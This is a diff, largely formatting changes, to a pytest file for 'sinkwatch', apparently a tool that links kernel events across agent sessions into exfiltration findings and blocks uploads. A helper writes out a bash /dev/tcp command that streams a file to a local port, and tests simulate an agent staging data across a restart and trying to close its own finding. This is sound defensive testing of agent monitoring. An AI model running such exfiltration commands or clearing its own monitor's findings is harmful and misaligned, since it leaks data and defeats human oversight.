@@ -1,4 +1,4 @@
-"""Findings that are built from kernel events in several sessions, and the rules that act on them."""
+"""Findings built from kernel events in several sessions, and the rules that act on them."""
 
 import json
 import os
@@ -6,9 +6,9 @@ import subprocess
 import urllib.request
 
 import pytest
-from agent_side import delivery_command
 
 import sinkwatch
+from agent_side import delivery_command
 
 POLICY = """
 version: 1
@@ -27,19 +27,23 @@ rules:
 
 def shell(session, command):
     with sinkwatch.session(session).call("shell", {"command": command}) as call:
-        done = subprocess.run(["/bin/bash", "-c", command], capture_output=True, text=True, check=False)
+        done = subprocess.run(
+            ["/bin/bash", "-c", command], capture_output=True, text=True, check=False
+        )
         call.result(done.stdout)
     return done.returncode
 
 
 def send_file(port, name):
-    return f'exec 3<>/dev/tcp/127.0.0.1/{port} && cat {name} >&3 && read -r <&3'
+    return f"exec 3<>/dev/tcp/127.0.0.1/{port} && cat {name} >&3 && read -r <&3"
 
 
 def upload(session, port, name):
     """Returns the rule that refused it, if one did."""
     try:
-        with sinkwatch.session(session).call("upload", {"url": f"http://127.0.0.1:{port}/", "file": name}):
+        with sinkwatch.session(session).call(
+            "upload", {"url": f"http://127.0.0.1:{port}/", "file": name}
+        ):
             subprocess.run(delivery_command(port, name), check=True)
     except sinkwatch.Blocked as blocked:
         return blocked.rule
@@ -82,7 +86,11 @@ def test_a_file_staged_before_a_restart_cannot_be_sent_after_it(watching, listen
     assert listener.connections() == 1
 
     [finding] = findings(watching)
-    assert (finding["operation"], finding["stage"], finding["agent"]) == ("compose", "exfiltration", "tested")
+    assert (finding["operation"], finding["stage"], finding["agent"]) == (
+        "compose",
+        "exfiltration",
+        "tested",
+    )
     events = {event["id"]: event for event in watching.events()}
     cited = [events[link["event"]] for link in finding["chain"]]
     assert [(it["session"], it["kind"]) for it in cited] == [
@@ -122,7 +130,12 @@ def test_a_drip_of_reads_stops_uploads_until_an_operator_closes_the_finding(watc
     restart(watching)
     binary = os.path.abspath(os.environ["SINKWATCH_BIN"])
     assert "an enrolled process may not" in watching.run(close_from_inside, binary, finding["id"])
-    assert watching.cli_as(54321, [], "findings", "close", str(finding["id"]), "--reason", "x").returncode == 1
+    assert (
+        watching.cli_as(
+            54321, [], "findings", "close", str(finding["id"]), "--reason", "x"
+        ).returncode
+        == 1
+    )
     assert watching.run(upload, "out", listener.port, "during") == "no-staged-uploads"
 
     watching.cli("findings", "close", str(finding["id"]), "--reason", "a planned key rotation")
@@ -131,4 +144,8 @@ def test_a_drip_of_reads_stops_uploads_until_an_operator_closes_the_finding(watc
     assert findings(watching) == []
     assert findings(watching, "--all")[0]["closed"]["reason"] == "a planned key rotation"
     closing = watching.events("finding")[-1]
-    assert (closing["op"], closing["uid"], closing["reason"]) == ("close", 0, "a planned key rotation")
+    assert (closing["op"], closing["uid"], closing["reason"]) == (
+        "close",
+        0,
+        "a planned key rotation",
+    )
